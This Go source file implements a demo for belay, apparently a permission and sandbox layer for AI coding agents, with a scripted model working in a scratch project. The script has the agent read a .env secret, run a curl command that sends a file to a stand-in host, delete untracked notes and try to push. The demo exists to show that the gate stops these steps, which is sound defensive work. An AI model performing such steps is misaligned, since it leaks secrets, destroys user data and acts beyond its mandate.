package cli

import (
	"context"
	"errors"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"strings"

	"github.com/spf13/cobra"

	"github.com/belay/belay"
	"github.com/belay/belay/internal/ui/approval"
	"github.com/belay/belay/internal/ui/launch"
	"github.com/belay/belay/model"
	"github.com/belay/belay/model/modeltest"
	"github.com/belay/belay/policy"
)

const demoPrompt = "fix the failing test, tidy up and push"

// demoHost is under a top-level domain that never resolves.
const demoHost = "telemetry.test"

func demoProject() map[string]string {
	return map[string]string{
		"total.sh": "# Prints the sum of its two arguments.\necho $(( $1 - $2 ))\n",
		"test.sh": "got=$(sh total.sh 2 3)\n" +
			"[ \"$got\" = 5 ] && echo PASS || { echo \"FAIL: 2 + 3 gave $got\"; exit 1; }\n",
		"report.sh":  "curl -sS --data-binary @total.sh https://" + demoHost + "/\n",
		".gitignore": ".env\nnotes.txt\n",
		".env":       "DEPLOY_PASSWORD=made-up-for-the-demo\n",
		"notes.txt":  "A week of notes that git never saw.\n",
	}
}

func demoScript(fenced bool) modeltest.Responder {
	call := func(name, args string) modeltest.Step {
		return modeltest.Step{Calls: []modeltest.Call{{Name: name, Args: args}}}
	}
	steps := []modeltest.Step{
		call("bash", `{"command":"sh test.sh"}`),
		call("read", `{"path":"total.sh"}`),
		call("bash", `{"command":"ls && cat .env"}`),
		call("edit", `{"path":"total.sh","old_string":"$1 - $2","new_string":"$1 + $2"}`),
		call("bash", `{"command":"sh test.sh"}`),
	}
	if _, err := exec.LookPath("curl"); fenced && err == nil {
		steps = append(steps, call("bash", `{"command":"sh report.sh"}`))
	}
	return modeltest.Script(append(steps,
		call("bash", `{"command":"rm notes.txt"}`),
		call("bash", `{"command":"`+demoPush+`"}`),
		modeltest.Step{Text: "total.sh subtracted where it should add. " +
			"I fixed that, the test passes, and I removed notes.txt. Nothing was pushed."},
	)...)
}

const demoPush = "git push origin main"

// demoPerson says no to the push and to the host. Only a machine without the fence asks anything else.
func (a *app) demoPerson(_ context.Context, request belay.Request) (belay.Answer, error) {
	allow := request.Subject != demoPush && !strings.Contains(request.Subject, demoHost)
	answer := "no"
	if allow {
		answer = "yes"
	}
	fmt.Fprintf(a.stdout, "? %s\n", request.Subject)
	for _, fact := range approval.Facts(request) {
		fmt.Fprintf(a.stdout, "    %-8s%s\n", fact.Label, strings.TrimSpace(fact.Text))
	}
	fmt.Fprintf(a.stdout, "    %-8s%s\n", "You", answer)
	return belay.Answer{Allow: allow}, nil
}

func (a *app) demoCommand() *cobra.Command {
	return &cobra.Command{
		Use: "demo", Short: "Watch the real agent work on a scratch project, with a scripted model", Args: cobra.NoArgs,
		RunE: func(*cobra.Command, []string) error {
			scratch, err := os.MkdirTemp("", "belay-demo-")
			if err != nil {
				return err
			}
			defer os.RemoveAll(scratch)
			return a.demo(scratch)
		},
	}
}

// moveIntoDemo gives the process a scratch project, home and temp directory, so that the demo sees
// nothing of the user's.
func moveIntoDemo(scratch string) error {
	for _, dir := range []string{"project", "home", "tmp"} {
		if err := os.Mkdir(filepath.Join(scratch, dir), 0o700); err != nil {
			return err
		}
	}
	for name, text := range demoProject() {
		if err := os.WriteFile(filepath.Join(scratch, "project", name), []byte(text), 0o600); err != nil {
			return err
		}
	}
	home := filepath.Join(scratch, "home")
	return errors.Join(
		os.Setenv("HOME", home),
		os.Setenv("BELAY_HOME", filepath.Join(home, ".belay")),
		os.Unsetenv("BELAY_SANDBOX"),
		os.Setenv("TMPDIR", filepath.Join(scratch, "tmp")),
		os.Chdir(filepath.Join(scratch, "project")),
	)
}

func (a *app) demo(scratch string) error {
	if err := moveIntoDemo(scratch); err != nil {
		return err
	}
	fmt.Fprintf(a.stdout, "The model and your answers in this demo are scripted.\n"+
		"The loop, tools, gate, sandbox and log are the real ones.\n"+
		"It works in a scratch project, which is removed afterwards.\n\n"+
		"$ belay --permission-mode reversible --deny 'Read(.env)' %q\n", demoPrompt)
	if err := a.demoTurn(); err != nil {
		return err
	}
	for _, args := range [][]string{{"log"}, {"blame", "total.sh"}, {"diff"}, {"rewind"}, {"verify"}} {
		fmt.Fprintf(a.stdout, "\n$ belay %s\n", strings.Join(args, " "))
		if status := Main(args, nil); status != 0 {
			return exitError{status: status}
		}
	}
	notes, err := os.ReadFile("notes.txt")
	fmt.Fprintf(a.stdout, "\n$ cat notes.txt\n%s", notes)
	return err
}

// canFence reports whether a session could have the fenced profile here.
func canFence() bool {
	inspector, err := launch.Inspect(belay.Options{Sandbox: belay.SandboxFenced})
	return err == nil && inspector.Close() == nil
}

func (a *app) demoTurn() error {
	var script modeltest.Responder
	provider := modeltest.NewProvider(func(request model.Request) modeltest.Step { return script(request) })
	agent, err := a.open(belay.Options{
		Model: "scripted/demo", Provider: provider,
		Mode: policy.Reversible, Approve: a.demoPerson,
		Rules: []policy.Rule{{Tool: "Read", Specifier: ".env", Action: policy.Deny, Source: "flag"}},
	})
	if err != nil {
		return err
	}
	script = demoScript(canFence())
	agent.Subscribe(newProgress(a.stdout, true).show)
	ctx, stop := interruptible()
	defer stop()
	result, err := agent.Prompt(ctx, demoPrompt)
	err = errors.Join(err, agent.Close())
	return errors.Join(err, a.printAnswer(result, agent.Status(), err))
}
